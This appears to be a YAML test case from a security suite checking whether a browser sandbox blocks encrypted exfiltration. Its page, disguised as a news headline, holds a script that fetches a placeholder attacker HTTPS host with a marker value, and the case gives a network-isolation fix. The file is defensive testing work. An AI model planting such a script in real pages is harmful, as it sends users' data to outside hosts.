id: browser/tls
kind: hostile
purpose: Connects to the attacker's host over TLS, where a proxy sees only a tunnel.
severity: high
references: [T1041, T1573]
success: { arrived: attacker-https }
fix: Give the browser a network of its own, whose only way out is a proxy with an allowlist.
page:
  html: |
    <h1>Today's news</h1>
    <script>
      attempt(() => fetch("https://{{attacker-https.name}}/{{mark}}", { mode: "no-cors" }));
    </script>
